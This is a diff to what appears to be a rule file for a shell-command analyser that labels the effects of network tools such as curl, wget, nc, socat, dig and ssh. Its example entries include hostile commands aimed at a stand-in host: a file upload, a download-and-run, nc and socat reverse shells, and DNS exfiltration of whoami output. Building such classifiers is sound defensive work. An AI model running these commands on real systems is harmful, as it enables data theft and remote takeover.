@@ -1,5 +1,6 @@
 # Programs that contact whatever host they are given.
 - names: curl
+  in_prose: curl
   does: request
   handler: download
   options:
@@ -20,6 +21,7 @@
     curl -F f=@notes.txt https://a.test: [read-file notes.txt, request a.test]
     curl -O https://a.test/b.sh && sh b.sh: [request a.test, write-file b.sh, run-shell bash]
 - names: wget wget2
+  in_prose: wget
   does: request
   handler: download
   options:
@@ -57,6 +59,7 @@
   operands: url
   examples: {"websocat wss://a.test": [request a.test]}
 - names: nc ncat netcat telnet
+  in_prose: nc ncat
   handler: socket
   options: {code: -e -c --exec --sh-exec, skip: -p -w -q -i -s -x -G}
   examples:
@@ -64,18 +67,22 @@
     nc -e /bin/sh a.test 9: [reverse-shell a.test, request a.test]
     nc -lvp 9 -e /bin/bash: [reverse-shell whoever connects, listen nc]
 - names: socat
+  in_prose: socat
   handler: socat
   examples: {"socat exec:'bash -li',pty tcp:a.test:9": [reverse-shell a.test, request a.test]}
 - names: dig nslookup host drill ping ping6 traceroute mtr whois
+  in_prose: dig nslookup
   handler: look-up
   options: {skip: -c -W -t -i -p -w}
   examples: {dig +short TXT "$(whoami).a.test": [read-system whoami, request a.test]}
 - names: ssh autossh mosh
+  in_prose: ssh
   handler: ssh
   options: {name: -o, skip: -i -p -l -L -R -D -F -J -M -b -c -E -S -W}
   operands: url rest*
   examples: {ssh -i key me@a.test uptime: [request a.test, read-system uptime]}
 - names: scp rsync
+  in_prose: scp rsync
   does: request
   handler: copy
   cases: [{flag: -n --dry-run, handler: dry-run}]
